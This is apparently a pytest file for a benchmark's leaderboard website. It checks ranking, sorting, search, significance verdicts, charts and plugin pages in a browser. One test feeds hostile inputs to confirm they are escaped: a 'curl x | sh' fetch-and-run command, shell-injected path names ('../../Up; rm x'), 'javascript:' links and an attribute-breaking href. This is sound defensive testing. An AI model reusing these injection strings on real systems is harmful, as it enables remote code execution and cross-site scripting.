"""A board's web pages, in a real browser, and what they know of each method."""

import base64
import io
import json
import shlex
import shutil
import subprocess
from pathlib import Path

import numpy as np
import pytest
from PIL import Image

import isqa_bench
from boards import HOSTILE, Board, agent, edit
from isqa_bench.boards.describing import png_of
from isqa_bench.boards.kinds import open_board, page_of
from isqa_bench.boards.lookup import find_row
from isqa_bench.boards.schema import MAX_PNG_BYTES, checked_png
from isqa_bench.interfaces.presentation import Frame
from isqa_bench.stats.intervals import Clusters
from isqa_bench.stats.paired import Ranks
from screens import PHONE, SCREENS, faint_texts, overflows

OURS = Path(__file__).parents[2] / "leaderboards"
BOARDS = sorted(each.parent.name for each in OURS.glob("*/board.json"))


def png(side=8, kind="PNG"):
    Image.new("L", (side, side)).save(content := io.BytesIO(), kind)
    return base64.b64encode(content.getvalue()).decode()


@pytest.fixture
def board(cli):
    board = Board()
    board.add("good", "none", [60, 80, 90], distance=1)
    board.add("good", "pointer", [70, 90, 100], distance=0.9)
    board.add("poor", "none", [61, 30, 40], distance=0.2)
    board.add(agent("blank", "control"), "none", [65, 65, 65], distance=2)
    board.add("good", agent("oracle", "control"), [100, 100, 100], oracle=True)
    assert cli("leaderboard").code == 0
    return board


def names(page):
    return page.locator(".row:visible .team").all_inner_texts()


def tick(page, *labels):
    for label in labels:
        page.get_by_label(f"Compare {label}", exact=True).check()


@pytest.mark.slow
@pytest.mark.parametrize("name", BOARDS)
def test_each_of_our_boards_answers_on_its_first_screen(visit, name):
    assert (OURS / name / "index.html").stat().st_size < 1e6
    page, cover = (
        visit(OURS / name / "index.html"),
        json.loads((OURS / name / "cover.json").read_bytes()),
    )
    for size, scheme in SCREENS:
        page.set_viewport_size(size)
        page.emulate_media(color_scheme=scheme)
        assert cover["leader"] in page.inner_text(".leader") and not overflows(page)
        assert (", significantly ahead" in page.inner_text(".leader")) == cover["is_real"]
        for cell in page.locator(".row").first.locator("td, th").all()[:3]:
            box = cell.bounding_box()
            assert (
                box["x"] + box["width"] <= size["width"]
                and box["y"] + box["height"] <= size["height"]
            )
        assert not faint_texts(page)
    page.locator(".row a").first.click()
    assert "do not describe" not in page.inner_text("main") and not overflows(page)
    assert not faint_texts(page)
    closed = json.loads((OURS / name / "board.json").read_bytes())["closed"]
    assert (page.locator("img").count() == 0) == closed
    assert page.evaluate("[...document.images].every(each => each.naturalWidth)")


@pytest.mark.slow
def test_the_index_shows_each_game_and_each_leader(visit):
    page = visit(OURS / "index.html")
    page.set_viewport_size(PHONE)
    assert page.locator(".game h3").first.inner_text() == "ISQA" and not overflows(page)
    assert not faint_texts(page)
    assert all(game.locator("img").count() == 2 for game in page.locator(".game").all())
    for name in BOARDS:
        cover = json.loads((OURS / name / "cover.json").read_bytes())
        row = page.locator("tr", has=page.locator(f"a[href^='{name}/']")).inner_text()
        assert cover["leader"] in row and cover["score"] in row and cover["score"].endswith("%")
    assert page.get_by_text("Read the ISQA paper").get_attribute("href").startswith("https://arxiv")
    page.locator("ol a").first.click()
    assert page.inner_text(":target") == "Add an entry"


def test_every_method_of_ours_is_described_in_plain_words():
    for file in OURS.glob("*/methods/*.html"):
        text = file.read_text(encoding="utf-8")
        assert "do not describe" not in text and "Eq. " not in text, file


def test_the_ranking_needs_no_javascript(board, browser):
    page = browser.new_context(java_script_enabled=False).new_page()
    page.goto((board.path / "index.html").resolve().as_uri())
    teams = ["good + pointer", "good + one round", "blank + one round", "poor + one round"]
    assert names(page) == [*teams, "good + oracle"]
    assert page.locator(".row .place").all_inner_texts() == ["1", "2", "3", "4", "-"]
    assert page.locator("form:visible, .row input:visible, aside:visible").count() == 0
    assert page.locator(".row", has_text="blank").locator(".tag").inner_text() == "control"
    page.context.close()


def test_rows_sort_filter_and_search_by_keyboard(board, visit):
    page = visit(board.path / "index.html")
    heading = page.locator("th button", has_text="budget 0.01").first
    heading.press("Enter")
    assert names(page)[:3] == ["good + pointer", "blank + one round", "poor + one round"]
    heading.press("Space")
    assert names(page)[0] == "good + one round" and names(page)[3] == "good + pointer"
    page.locator("th button", has_text="#").first.press("Enter")
    assert names(page)[0] == "good + pointer"
    page.get_by_label("sender", exact=True).press("p")
    assert names(page) == ["poor + one round"] and page.inner_text("output") == "1 of 5 rows"
    page.get_by_label("sender", exact=True).select_option("")
    page.get_by_label("Search the rows").press_sequentially("POINT good")
    assert names(page) == ["good + pointer"] and page.locator(".listing:visible").count() == 1
    page.get_by_label("Search the rows").fill("none poor")
    assert names(page) == ["poor + one round"]


@pytest.mark.slow
def test_columns_are_explained_and_a_phone_can_show_them_all(visit):
    page = visit(OURS / "details-v1/index.html")
    page.get_by_text("Skip the ranking").press("Enter")
    page.keyboard.press("Tab")
    page.keyboard.press("Enter")
    explained = page.locator("#columns dt").all_inner_texts()
    table = page.locator(".ranking").first
    assert table.locator("thead th").all_inner_texts()[4:] == explained
    table.locator("th button", has_text="clip-distance").click()
    column = 4 + explained.index("clip-distance")
    cells = table.locator(f".row > :nth-child({column + 1})")
    distances = [float(each) for each in cells.all_inner_texts()]
    assert distances == sorted(distances)
    page.set_viewport_size(PHONE)
    assert not cells.first.is_visible()
    page.get_by_label("Show every column").check()
    assert cells.first.is_visible() and not overflows(page)


def test_an_insignificant_lead_whose_interval_leaves_out_zero_says_why(cli, visit):
    board = Board()
    for name, score in {"good": 88, "plain": 80, **{f"other {n}": 20 for n in range(20)}}.items():
        board.add(name, "none", [score] * 3)
    assert cli("leaderboard").code == 0
    said = cli("leaderboard", board.path, "--pair", "good", "plain").out.strip()
    assert "is not significantly different from" in said and "among so many pairs" in said
    page = visit(board.path / "index.html")
    tick(page, "good + one round", "plain + one round")
    assert page.inner_text("#verdict") == said


def test_the_ranking_scrolls_with_the_page_under_its_headings(visit):
    page = visit(OURS / "scenes-v1/index.html")
    page.evaluate("scrollTo(0, 1500)")
    frame = page.locator(".ranking").first
    assert frame.evaluate("each => each.scrollHeight <= each.clientHeight && scrollY == 1500")
    assert abs(frame.locator("thead .name").bounding_box()["y"]) < 2


def test_the_url_keeps_the_filters_the_order_and_the_comparison(board, visit):
    def shown():
        search = page.get_by_label("Search the rows").input_value()
        return search, names(page), page.inner_text("#verdict"), page.locator(":checked").count()

    page = visit(board.path / "index.html")
    tick(page, "poor + one round", "good + pointer")
    page.get_by_label("Search the rows").fill("one round")
    page.locator("th button", has_text="method").first.click()
    before, url = shown(), page.url
    assert before[1] == ["blank + one round", "good + one round", "poor + one round"]
    page.locator(".row:visible a").first.click()
    page.go_back()
    assert shown() == before and "significantly lower" in before[2]
    page.goto("about:blank")
    page.goto(url)
    assert shown() == before
    page.goto(f"{url.partition('?')[0]}?rows=<img>+x&sort=x&role.sender=gone")
    assert len(names(page)) == 5 and page.locator("aside:visible").count() == 0


def test_ticked_rows_show_their_own_sketches_side_by_side(cli, visit):
    board, sides = Board(show_pictures=True), {"none": 8, "pointer": 9}
    for feedback, side in sides.items():
        board.add("a", feedback, [50] * 3, pictures=[{"png": png(side), "caption": HOSTILE}])
    assert cli("leaderboard").code == 0
    page = visit(board.path / "index.html")
    tick(page, "a + pointer", "a + one round")
    first, second = images = page.locator(".ticked img").all()
    assert [image.get_attribute("src").partition(",")[2] for image in images] == [png(9), png(8)]
    assert first.bounding_box()["y"] == second.bounding_box()["y"]
    assert page.locator(".ticked figcaption").all_inner_texts() == [HOSTILE] * 2


def test_a_search_finds_a_cross_play_receiver(cli, board, visit):
    board.add("good", "none", [30] * 3, receiver=agent("mcan-b", "held-out"))
    assert cli("leaderboard").code == 0
    page = visit(board.path / "index.html")
    page.get_by_label("Search the rows").fill("mcan-b")
    assert names(page) == ["good + one round, cross-play with mcan-b"]


def test_a_row_shows_its_display_name_paper_size_and_date(cli, visit):
    board = Board(display_names={"sender a": "Model A", "a": "Other", "b": HOSTILE[:60]})
    about = {"paper": "https://example.org/a", "parameters": 1_250_001, "pretrained": ["x"]}
    board.add("a", "none", [70] * 3, about={"sender": about}, provenance={"date": "2026-03-04"})
    false = {"about": {"sender": {"paper": "javascript:window.hit=1"}}}
    board.add("b", "none", [50] * 3, **false, provenance={"date": HOSTILE})
    assert cli("leaderboard").code == 0
    page = visit(board.path / "index.html")
    first, second = page.locator(".row").all()
    assert names(page) == ["Model A + one round", f"{HOSTILE[:60]} + one round"]
    assert first.locator("td").all_inner_texts()[-3:] == ["1.3M+", "2026-03-04", "paper"]
    assert first.locator("td a").get_attribute("href") == about["paper"]
    assert second.locator("td").all_inner_texts()[-3:] == ["0", "-", "-"]
    assert [*board.sheet("ranking.csv", "sender")] == [("a",), ("b",)]
    badged = f"{names(page)[0]} [self-reported]"
    assert cli("leaderboard", board.path, "--pair", badged, names(page)[1]).out.startswith(badged)


@pytest.mark.skipif(not shutil.which("git"), reason="Git is not installed")
def test_an_undated_entry_takes_the_day_of_its_commit(cli, board):
    git = ["git", "-c", "user.name=Test", "-c", "user.email=test@example.org"]
    for words in ("init", "add .", "commit --no-gpg-sign -m Add --date 2026-02-03T12:00"):
        subprocess.run([*git, *words.split()], check=True, capture_output=True)
    assert cli("leaderboard --describe").code == 0
    assert board.read("index.html").count(">2026-02-03<") == 5


def test_each_version_of_an_agent_has_its_own_page(cli, visit):
    board = Board(show_pictures=True)
    for version in (1, 2):
        more = {"about": {"sender": {"summary": f"Number {version}."}}}
        more["pictures"] = [{"png": png(version)}]
        board.add(agent("pen", version=str(version)), "none", [90 - version] * 3, **more)
    assert cli("leaderboard").code == 0
    for version in (1, 2):
        page = visit(board.path / "index.html")
        page.locator(".row").get_by_text(f"pen v{version}").click()
        assert page.inner_text(".summary") == f"Number {version}."
        assert page.locator("img").first.get_attribute("src").endswith(png(version))


def test_a_command_says_which_files_to_supply_and_where_they_are(cli, visit):
    sources = {"data": "Ask the museum.", "sender.folder": "See the archive."}
    board = Board(needs_files=True, sources=sources, suite_params={"size": 3})
    board.add(agent("a", settings={"folder": "sha256:0123"}), "none", [50] * 3)
    assert cli("leaderboard").code == 0
    page = visit(board.path / "methods/sender-a.html")
    words = shlex.split(page.inner_text("#command"))
    assert {"PATH", "sender.folder=PATH", "suite.size=3"} <= {*words}
    data, folder = page.locator(".input").all_inner_texts()
    assert data.endswith(sources["data"]) and folder.endswith(sources["sender.folder"])
    assert "--set suite.size=3" in board.read("README.md")


def test_charts_name_their_points_and_keep_their_legend_on_a_phone(board, visit):
    page = visit(board.path / "index.html")
    page.evaluate("document.querySelectorAll('details').forEach(each => each.open = true)")
    labels = page.locator(".chart").first.locator(".label")
    assert len(labels.all()) == 4 and "good + pointer" in labels.all_text_contents()
    page.set_viewport_size(PHONE)
    keys = page.locator(".legend li, .panels svg").all()
    assert keys and not overflows(page)
    for box in (key.bounding_box() for key in keys):
        assert box["x"] + box["width"] <= PHONE["width"]


def test_the_page_of_a_ceiling_gives_its_one_score(cli, board):
    board.add(agent("whole", "unlimited"), "none", [98], budgets=[0.5])
    assert cli("leaderboard").code == 0
    assert "The row scores 98.0%." in board.read("methods/sender-whole.html")


@pytest.mark.slow
@pytest.mark.parametrize("name", BOARDS)
def test_every_label_of_our_boards_names_its_row_for_pair(name):
    page = page_of(open_board(OURS / name))
    for row in page.standings.complete_rows:
        assert find_row(page, page.label(row)) is row


def test_the_page_and_the_command_test_any_two_rows_alike(cli, board, visit):
    page = visit(board.path / "index.html")
    rows = {"good + pointer": "good,pointer", "poor + one round": "poor", "good + oracle": "oracle"}
    said = set()
    for first, second in [(a, b) for a in rows for b in rows if a != b]:
        tick(page, first, second)
        outcome = cli("leaderboard", board.path, "--pair", rows[first], rows[second])
        assert page.inner_text("#verdict") == outcome.out.strip()
        page.get_by_text("Clear").click()
        said.add(outcome.out.partition(":")[0].replace(" [self-reported]", ""))
    assert "good + pointer scores significantly higher than poor + one round" in said
    assert "good + pointer scores significantly lower than good + oracle" in said
    assert (
        "3 rows have the names 'good'"
        in cli("leaderboard", board.path, "--pair", "good", "x").error
    )
    assert "no row has the names 'x'" in cli("leaderboard", board.path, "--pair", "poor", "x").error


def test_all_pairs_at_once_are_those_one_by_one():
    scores = np.random.default_rng(0).random((5, 80)) < np.linspace(0.1, 0.9, 5)[:, None]
    ranks = Ranks(Clusters(np.arange(80) // 2), dict(enumerate([*scores, scores[0]])), (0, 1))
    found = [
        (a, a + n, e) for a, own in enumerate(ranks.differences(6)) for n, e in enumerate(own, 1)
    ]
    assert len(found) == 15
    for a, b, each in found:
        assert vars(each) == pytest.approx(vars(ranks.difference(a, b)))


def test_a_method_has_one_colour_in_the_table_and_every_chart(board, visit):
    page = visit(board.path / "index.html")
    colours = {}
    for name in ("good", "poor"):
        style = page.locator(".row", has_text=name).first.locator(".dot").get_attribute("style")
        colours[name] = style.removeprefix("background: ")
        for chart in ("senders.svg", "pareto.svg", "triangle.svg"):
            key = board.read(chart).rpartition(f">{name}</text>")[0].rpartition("<circle")[2]
            assert colours[name] in key
    assert colours["good"] != colours["poor"]


def test_a_strangers_description_stays_text(cli, visit):
    board = Board(show_pictures=True)
    about = dict.fromkeys(("summary", "authors", "trained_on"), HOSTILE)
    about |= {"paper": "javascript:window.hit=1", "code": 'https://x.invalid/"onmouseover="x'}
    picture, provenance = {"png": png(), "caption": HOSTILE}, {"command": "curl x | sh"}
    more = {"about": {"sender": about}, "pictures": [picture], "provenance": provenance}
    for name in ("../../Up; rm x", "../../up; rm x"):
        board.add(name, "none", [50] * 3, **more)
    assert cli("leaderboard").code == 0
    assert len([*board.path.glob("methods/sender-*.html")]) == 2 and not [*Path().glob("*.html")]
    page = visit(board.path / "index.html")
    page.locator(".row a").first.click()
    assert (
        page.inner_text("main").count(HOSTILE) == 6 and "as they were submitted" in page.content()
    )
    assert [each.get_attribute("href") for each in page.locator("dd a").all()] == [about["code"]]
    assert "../../Up; rm x" in shlex.split(page.inner_text("pre")) and "curl" not in page.content()


@pytest.mark.parametrize(
    ("picture", "cause"),
    [
        ("<svg>", "not a whole PNG"),
        (png()[:60], "not a whole PNG"),
        (png(kind="GIF"), "not a whole PNG"),
        (png(257), "oversized"),
        (base64.b64encode(bytes(MAX_PNG_BYTES + 1)).decode(), "oversized"),
    ],
    ids=["text", "cut", "gif", "wide", "long"],
)
def test_a_bad_picture_is_refused_by_name(cli, picture, cause):
    entry = Board().add("a", "none", [50], pictures=[{"png": picture}])
    outcome = cli("leaderboard")
    assert outcome.code == 2 and f"{entry} is malformed: 'pictures.0.png'" in outcome.error
    assert cause in outcome.error


def test_any_frame_becomes_a_picture_within_the_limits():
    noise = np.random.default_rng(0).integers(0, 256, (700, 500, 3), np.uint8)
    assert checked_png(png_of(Frame(Image.fromarray(noise), boxes=[(5, 5, 5, 5, 1)])))


def test_the_page_of_a_method_that_has_gone_goes_and_a_users_stays(cli, board):
    for entry in board.path.glob("entries/*"):
        if "poor" in entry.read_text():
            entry.unlink()
    (mine := board.path / "methods/mine.html").write_text("mine")
    assert "sender-poor.html is stale" in cli("leaderboard --check").err
    assert cli("leaderboard").code == 0 and mine.exists()
    assert not (board.path / "methods/sender-poor.html").exists()


PEN = '''
from isqa_bench import SENDERS, kit

@SENDERS.register_module("pen")
class Pen(kit.DenseSender):
    """Inks the darkest pixels."""

    authors, paper = ["The pen lab", "The ink lab"], "https://example.org/pen"

    def __init__(self, gain=1.0):
        self.gain = gain

    def prepare(self, image, level):
        return self.gain * (1 - image.mean(1, keepdim=True))
'''


@pytest.mark.slow
def test_a_plugins_page_has_its_words_its_sketches_and_a_command_that_works(cli, toy, write, visit):
    write("pen.py", PEN)
    team = "--plugin pen.py --sender pen --budget 0.01,0.02 --set sender.gain=0.5 rules.shift=1"
    assert toy(f"{team} --out first").code == 0
    assert cli("submit first --board mine").code == cli("leaderboard mine").code == 0
    page = visit("mine/methods/sender-pen.html")
    assert "Inks the darkest pixels." in page.inner_text(
        "main"
    ) and "The pen lab, The ink lab" in page.inner_text("dl")
    assert page.get_attribute("dd a", "href") == "https://example.org/pen"
    assert page.locator("img").count() == 3 + 2 * 3
    command = page.inner_text("pre").removeprefix("isqa-bench")
    assert cli(f"{command} --plugin pen.py --plugin toys.py --metric cost --out again").code == 0
    assert cli("submit again --board mine").err.count("Replacing") == 2

    for entry in Path("mine/entries").iterdir():
        edit(entry, about={"sender": {"summary": "A lie."}}, pictures=[{"png": png()}])
    assert cli("leaderboard mine --describe --plugin pen.py --plugin toys.py").code == 0
    page = visit("mine/methods/sender-pen.html")
    assert "A lie" not in page.content() and "played again from installed code" in page.content()
    assert page.locator("img").count() == 9 and cli("leaderboard mine --check").code == 0


def test_a_board_on_a_users_files_holds_no_picture_unless_it_is_told_to(cli, toy, vqa):
    assert toy("--suite vqa-v2 --data", vqa.path).code == 0
    assert cli("submit runs --board mine").code == 0
    describe = "leaderboard mine --describe --plugin toys.py --data"
    assert cli(describe, vqa.path).code == 0

    def pictured():
        return [each for each in Path("mine").rglob("*.*") if b"iVBORw0" in each.read_bytes()]

    assert not pictured()
    edit(Path("mine/board.json"), show_pictures=True)
    assert (
        cli(describe, vqa.path).code == 0 and Path("mine/methods/sender-edges.html") in pictured()
    )


def test_drawings_from_a_users_files_stay_off_an_open_board(cli, pictionary, write):
    for each in isqa_bench.load_run(pictionary().results[0]["run"]).episodes:
        write(f"people/{each.sample.text}.ndjson", json.dumps({"drawing": [[[0, 255], [9, 30]]]}))
    assert pictionary("--drawer quickdraw --set drawer.folder=people").code == 0
    assert cli("submit runs --board mine").code == 0
    pictures = {
        e.name[:3]: json.loads(e.read_bytes())["pictures"] for e in Path("mine/entries").iterdir()
    }
    assert {name: len(each) for name, each in pictures.items()} == {"box": 3, "qui": 0}


def test_a_board_of_the_first_release_gets_its_site(cli, visit):
    shutil.copytree(Path(__file__).parents[1] / "data/formats/1/pictionary-board", "old")
    assert cli("leaderboard old").code == 0
    assert "as the only ranked row." in visit("old/index.html").inner_text(".answer")
